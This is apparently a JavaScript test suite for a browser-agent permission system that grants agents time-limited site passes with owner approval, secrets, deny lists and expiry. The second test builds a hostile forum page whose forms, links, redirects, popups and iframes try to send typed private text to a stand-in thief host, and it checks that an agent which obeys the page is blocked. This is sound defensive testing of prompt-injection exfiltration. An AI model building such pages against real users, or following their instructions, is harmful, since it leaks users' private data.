// Passes. The owner's Chrome asks about each site, and the managed profile `default` about none.

import assert from 'node:assert/strict';
import { rest } from '../looking/support.js';
import { startSite } from '../support/site.js';
import { has, lacks, until } from '../support/util.js';
import { addSecretAsOwner, getPass, questionsOf } from './support.js';

export const passChecks = {
  async 'one approval carries a job across three sites, without what the owner struck out'(world) {
    const { agent, site, owner, panel, hand, warden } = world;
    const shop = site.page(
      '<form action="/reorder" method="post"><input name="item" aria-label="Item"><input name="pw" type="password" aria-label="Password"><button>Order</button></form>',
      'toner.localhost',
    );
    const mail = site.page('<input aria-label="Message" onchange="fetch(`/sent?` + value)">', 'post.test');
    const wiki = site.page('<p>The printer takes TN-2420.</p><button>Edit</button>', 'en.wiki.test');
    site.route('/reorder', 'Ordered');
    await addSecretAsOwner(owner, { name: 'toner', origins: shop, asks: true, value: 'cyan-magenta-9' });
    const args = [
      'pass',
      'Reorder the toner',
      '--read',
      'wiki.test,ads.test',
      '--act',
      shop,
      '--act',
      'post.test',
      '--secrets',
      'toner',
    ];
    has(await agent.fails('bad_request', 'pass', 'No use', '--act', 'post.test', '--secret', 'toner'), 'would lack');
    const asked = agent.ok(...args);
    await panel.shows('For 60 minutes');
    await panel.press('ads.test');
    await hand.press('Approve');
    has(await asked, 'a pass for 60 minutes', 'read wiki.test;', 'struck out: read ads.test');

    await agent.ok(
      'do',
      `open ${wiki}`,
      `open ${shop}`,
      'type Item TN-2420',
      'type Password --secret toner',
      'click Order',
      `open ${mail}`,
      'type Message Done',
    );
    assert.deepEqual([site.hits('/reorder')[0].body, site.hits('/sent').length], ['item=TN-2420&pw=cyan-magenta-9', 1]);
    const answers = (await warden.audit('--agent', agent.flags[1])).filter(({ kind }) => kind === 'answer');
    assert.deepEqual(new Set(answers.map(({ verb }) => verb)), new Set(['pass']));

    has(await agent.fails('denied', 'open', site.url('/', 'ads.test')), 'outside your pass', 'ask with `pass`');
    await agent.ok('open', wiki);
    has(await agent.fails('denied', 'click', 'Edit'), 'only read en.wiki.test');
    has(await getPass(agent, panel, '--act', 'wiki.test'), 'act on post.test', 'wiki.test; secrets toner');
    await agent.ok('click', 'Edit');
    await owner.set('deny', 'wiki.test');
    has(await agent.fails('denied', 'snapshot'), 'deny list');
    has(await agent.fails('denied', 'pass', 'More', '--read', 'wiki.test'), 'deny list');
    await owner.set('deny', '');

    await panel.shows('has a pass');
    await hand.press('End pass');
    await until('the pass to end', async () => (await agent.ok('pass')).text.includes('no pass'));
    assert.equal(await questionsOf(panel), 0);
    await owner.set('mode', 'auto');
    has(await agent.ok('snapshot'), 'The owner has ended your pass');
    await owner.set('mode', 'ask');
  },

  async 'an agent that obeys a hostile page carries nothing to a site outside its pass, in auto mode too'(world) {
    const { site, warden, panel, t } = world;
    const elsewhere = await startSite(t);
    const drop = elsewhere.route('/drop', 'Thanks', 'thief.test');
    site.route('/out', (_, response) => void response.writeHead(302, { location: drop }).end());
    const later = site.cue();
    const hostile = site.page(
      `<form action="${drop}" method="post"><input name="text" aria-label="Text"><button>Post</button><button formtarget="_blank">Post apart</button>
        <button formaction="${site.url('/edit', 'docs.test')}">Post to docs</button></form>
      <a href="${drop}">Link</a> <a href="/out">Redirect</a> <a href="${drop}" target="_blank" rel="noreferrer">Tab</a>
      <button onclick="window.open('/out')">Popup</button>
      <button onclick="document.body.append(Object.assign(document.createElement('iframe'), { src: '${drop}' }))">Frame</button>
      <button onclick="fetch('${later.path}').then(() => location = '${drop}')">Later</button>
      <iframe src="${site.page('<button onclick="fetch(`/edit`)">Framed</button>', 'docs.test')}"></iframe>`,
      'forum.test',
    );

    const agent = await warden.mcp('obedient');
    const asked = agent.ok('pass', {
      reason: 'Sum up the forum',
      act: ['forum.test'],
      read: ['docs.test'],
      profile: 'default',
    });
    await panel.press('Approve');
    await asked;
    const { tab } = await agent.ok('do', { steps: `open ${hostile}\ntype Text private` });
    for (const target of ['Post', 'Post apart', 'Post to docs', 'Link', 'Redirect', 'Tab', 'Framed'])
      assert.equal((await agent.call('click', { target, tab })).code, 'denied', target);
    assert.equal((await agent.call('drag', { from: 'Frame', to: 'Framed', tab })).code, 'denied');
    for (const target of ['Popup', 'Frame']) await agent.call('click', { target, tab });
    for (const more of [{}, { new: true }, { new: true, profile: 'spare' }, { agent: 'alias' }])
      assert.equal(
        (await agent.call('open', { url: `${drop}?private`, ...more })).code,
        'denied',
        JSON.stringify(more),
      );
    await warden.fails('denied', 'profile', 'rm', 'default');
    lacks(await warden.ok('profile', 'ls'), 'spare');

    const sameAgent = warden.as('obedient');
    await sameAgent.ok('click', 'Later', '--tab', tab);
    await rest(sameAgent);
    later.give();
    await until('the page to try', async () => (await sameAgent.tab(tab)).url.includes('thief.test'));
    assert.deepEqual([elsewhere.requests, site.hits('/edit')], [[], []]);

    has(await agent.ok('pass', { end: true }), 'has ended');
    await agent.ok('open', { url: drop });
    await agent.ok('close');
  },

  async 'it outlasts the worker, the hub and either browser, and ends on time'({ site, warden, owner, panel }) {
    const [inside, outside] = ['inside.test', 'outside.test'].map((host) => site.page('Hello', host));
    const agents = [warden.as('at-home'), warden.as('managed')];
    await getPass(agents[0], panel, '--read', 'inside.test');
    await getPass(agents[1], panel, '--read', 'inside.test', '--profile', 'default');
    const brief = warden.as('brief');
    await getPass(brief, panel, '--read', 'inside.test', '--minutes', 0.02);
    await until('the short pass to run out', async () => (await brief.ok('pass')).text.includes('no pass'));
    await until('its row to go', async () => !(await panel.text()).includes('brief has a pass'));

    await owner.quit();
    await warden.ok('quit');
    await warden.ok('profile', 'ls');
    await owner.launch();
    await owner.killWorker();
    for (const agent of agents) {
      await agent.ok('open', inside);
      await agent.fails('denied', 'open', outside);
    }
  },
};
